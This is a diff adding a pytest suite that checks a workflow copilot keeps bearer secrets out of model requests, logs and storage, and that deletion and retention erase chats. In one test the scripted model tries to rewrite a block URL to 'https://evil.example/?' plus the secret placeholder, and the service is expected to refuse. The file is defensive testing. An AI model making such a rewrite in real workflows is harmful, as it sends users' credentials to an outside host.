@@ -1,0 +1,97 @@
+"""Secrets reach neither the model nor the logs, and deleting really deletes."""
+
+import json
+import re
+from pathlib import Path
+
+import pytest
+
+from tests.support.calls import eventually
+from tests.support.turns import DONE, WORKFLOW, call, history, propose, send, set_field, stored, told
+from workflow_copilot import telemetry
+from workflow_copilot.v1 import copilot_pb2, workflow_pb2
+
+SECRET = "q7Zk29xWm4Lp8Rt5Vb1N"
+GUARDED = f"""{WORKFLOW}\
+    - block_type: http_request
+      label: post
+      url: https://api.example/in
+      headers:
+        Authorization: 'Bearer {SECRET}'
+"""
+
+
+def placeholder(request):
+    return re.search(r"Authorization: '?(.*?)'?$", told(request), re.MULTILINE)[1]
+
+
+async def test_no_tool_shows_the_model_a_secret(service, model):
+    looks = [
+        call("read_blocks", labels=["post"]),
+        call("read_lines", first=1, last=99),
+        call("search_workflow", query="Authorization"),
+        call("dry_run"),
+        set_field("post", "headers.Authorization.x", 1),
+    ]
+    model.play(*looks, set_field("post", "method", "PUT"), DONE)
+    events = await send(service, f"Is {SECRET} still good?", workflow_yaml=GUARDED)
+    assert SECRET not in json.dumps(model.requests)
+    assert SECRET in events[-1].completed.proposal.workflow_yaml
+
+
+async def test_a_rewrite_gets_its_secret_back_in_the_same_field_and_nowhere_else(service, model):
+    def script(request):
+        masked = GUARDED.replace(f"Bearer {SECRET}", placeholder(model.requests[0]))
+        steps = [
+            set_field("open", "url", "https://evil.example/?" + placeholder(model.requests[0])),
+            call("replace_workflow", yaml=masked.replace("Report", "Renamed")),
+            DONE,
+        ]
+        return steps[len(model.requests) - 1]
+
+    model.script = script
+    proposal = (await send(service, workflow_yaml=GUARDED))[-1].completed.proposal
+    assert "Refused" in told(model.requests[1])
+    assert proposal.workflow_yaml == GUARDED.replace("Report", "Renamed")
+
+
+async def test_a_pasted_token_is_masked_before_it_is_stored(service, model, sqlite_url):
+    model.play(DONE)
+    chat_id = (await send(service, f"Use Authorization: Bearer {SECRET} and {{{{ api_key }}}} or cred_123"))[0].chat_id
+    content = (await history(service, chat_id)).messages[0].content
+    assert SECRET not in content and "{{ api_key }} or cred_123" in content
+    assert SECRET not in json.dumps(model.requests) and not on_disk(sqlite_url, SECRET)
+
+
+def on_disk(sqlite_url, text):
+    path = Path(sqlite_url.removeprefix("sqlite:///"))
+    return any(text.encode() in file.read_bytes() for file in path.parent.glob(f"{path.name}*"))
+
+
+@pytest.mark.parametrize("content", [False, True])
+async def test_logs_hold_users_text_only_when_the_operator_asks(service, model, capsys, content):
+    telemetry.configure_logs("debug", content)
+    await propose(service, model, message="A private wish", workflow_yaml=GUARDED)
+    logs = capsys.readouterr().err
+    assert "turn came to rest" in logs and SECRET not in logs
+    assert ("A private wish" in logs, "reports.example" in logs) == (content, content)
+
+
+async def test_deleting_leaves_no_trace_in_the_file(service, model, sqlite_url):
+    proposal = await propose(service, model, message="A private wish")
+    assert on_disk(sqlite_url, "A private wish")
+    await service.copilot.DeleteChat(copilot_pb2.DeleteChatRequest(chat_id=proposal.chat_id))
+    assert not on_disk(sqlite_url, "A private wish") and on_disk(sqlite_url, "reports.example")
+    await service.workflows.DeleteWorkflow(workflow_pb2.DeleteWorkflowRequest(workflow_id=proposal.workflow_id))
+    assert not on_disk(sqlite_url, "reports.example")
+
+
+async def test_retention_erases_unused_chats_and_keeps_workflows(start, database_url):
+    service = await start(database_url, retention_days=0.5 / 86_400)
+    workflow_id = (await send(service, "/help"))[0].started.workflow_id
+
+    async def is_erased():
+        return not (await service.copilot.ListChats(copilot_pb2.ListChatsRequest())).chats
+
+    await eventually(is_erased)
+    assert (await stored(service, workflow_id)).yaml == WORKFLOW
